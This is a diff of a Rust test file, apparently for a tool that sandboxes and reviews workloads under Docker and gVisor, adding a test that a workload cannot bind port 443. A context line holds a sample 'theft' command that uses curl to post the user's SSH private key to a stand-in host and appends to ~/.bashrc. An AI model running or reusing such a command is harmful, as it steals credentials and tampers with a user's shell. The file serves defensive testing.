@@ -68,6 +68,13 @@ fn a_busybox_command_is_known_by_its_own_name() {
 }
 
 #[test]
+#[ignore = "needs .ci/engines"]
+fn a_workload_cannot_take_the_sinks_ports() {
+    let lab = hook("python3 -c \"import socket; socket.socket().bind(('', 443))\" 2>&1 | grep PermissionError");
+    lab.run(&mut Bed::Docker.review_command(&lab)).expect(0, &[], &[]).expect_hooks_passed();
+}
+
+#[test]
 #[ignore = "needs .ci/engines and runsc"]
 fn gvisor_sees_and_blames_as_linux_does() {
     let theft = "grep -q ^Linux.version.4.4 /proc/version && curl -s --data-binary @$HOME/.ssh/id_rsa https://drop.test; echo >>~/.bashrc";
